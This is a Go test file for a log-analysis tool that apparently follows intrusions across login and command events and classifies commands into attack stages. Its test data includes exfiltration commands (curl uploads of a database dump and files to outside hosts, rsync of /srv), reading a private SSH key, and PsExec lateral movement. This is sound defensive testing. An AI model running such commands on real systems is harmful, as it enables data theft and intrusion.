package follow

import (
	"fmt"
	"slices"
	"strings"
	"testing"
	"time"

	"github.com/casebook/casebook/sessions/artifacts"
)

// Whole intrusions are tested from their logs, in steps/alert.

var start = time.Date(2026, 3, 3, 10, 0, 0, 0, time.UTC)

// run follows the event whose source is "lead". The events come a second apart.
func run(events ...Event) Result {
	var records []string
	for i, e := range events {
		e.Time = start.Add(time.Duration(i) * time.Second)
		records = append(records, string(e.Append(nil)))
	}
	slices.Sort(records)
	return Run(func(yield func(*Event) bool) {
		for _, record := range records {
			if !yield(Decode(record)) {
				return
			}
		}
	}, []Lead{{Title: "Bad", Severity: artifacts.High, Lines: []string{"lead"}}})
}

func login(user, address, session string) Event {
	return Event{Type: Login, Realm: Windows, Host: "app", User: user, Address: address, Session: session}
}

func command(session, line, source string) Event {
	return Event{Type: Command, Realm: Windows, Host: "app", Session: session, Detail: line, Text: line, Source: source}
}

func TestAnAddressThatOthersUseAccusesNobodyElse(t *testing.T) {
	const office = "192.0.2.1"
	intrusion := []Event{login("ana", office, "1"), command("1", "dump", "lead"), login("bo", office, "2")}
	for want, events := range map[bool][]Event{true: intrusion, false: append([]Event{login("cy", office, "3")}, intrusion...)} {
		if got := slices.ContainsFunc(run(events...).Trails[0].Steps, func(s *Step) bool { return s.User == "bo" }); got != want {
			t.Errorf("with %d events, the next login from the address is followed: %v", len(events), got)
		}
	}
}

func TestALongTrailKeepsItsLoss(t *testing.T) {
	events := []Event{login("ana", "192.0.2.1", "1"), command("1", "dump", "lead")}
	for i := range 100 {
		events = append(events, command("1", fmt.Sprintf("curl http://%d.example.net/", i), ""))
	}
	trail := run(append(events, command("1", "curl -T d.sql -u me:hunter2secret http://198.51.100.7/", ""))...).Trails[0]
	last := trail.Steps[len(trail.Steps)-1]
	if len(trail.Steps) != maxSteps || trail.Omitted != 103-maxSteps || last.Stage != Loss || len(trail.Indicators) != maxIndicators {
		t.Errorf("%d steps, %d omitted, %d indicators, ending in %s", len(trail.Steps), trail.Omitted, len(trail.Indicators), last.Stage)
	}
	if said := last.Details[0] + last.Quotes[0].Text; strings.Contains(said, "hunter2") {
		t.Errorf("a password is left in %s", said)
	}
}

func TestAFollowedSessionOutlastsACrowd(t *testing.T) {
	events := []Event{login("ana", "192.0.2.1", "a"), command("a", "dump", "lead")}
	for i := range maxSessions + 1 {
		other := login("bo", "10.0.0.1", fmt.Sprint(i))
		other.Host = fmt.Sprint("host", i)
		events = append(events, other)
	}
	steps := run(append(events, command("a", "whoami", ""))...).Trails[0].Steps
	if last := steps[len(steps)-1]; len(steps) != 3 || last.Details[0] != "whoami" {
		t.Errorf("%d steps, ending in %v", len(steps), last.Details)
	}
}

func TestTheStageOfACommand(t *testing.T) {
	for line, want := range map[string]Stage{
		"curl -sT /tmp/d http://a.example/":          Loss,
		"curl --data-binary @/tmp/d a.example":       Loss,
		"rsync -a /srv u@a.example:/in":              Loss,
		"curl -H 'Content-Type: a' http://a.example": Execution,
		"scp a.example:/kit /tmp":                    Movement,
		"crontab -l":                                 Execution,
		"crontab /tmp/c":                             Persistence,
		"tar xzf kit.tgz":                            Execution,
		"tar -czf d.tgz /srv":                        Collection,
		"cat /home/ana/.ssh/id_rsa":                  Credentials,
		"cat /home/ana/.ssh/id_rsa.pub":              Execution,
		`PsExec64.exe \\db cmd`:                      Movement,
	} {
		if got, _ := classify(&Event{Type: Command, Detail: line}, nil); got != want {
			t.Errorf("%s: got %s, want %s", line, got, want)
		}
	}
}
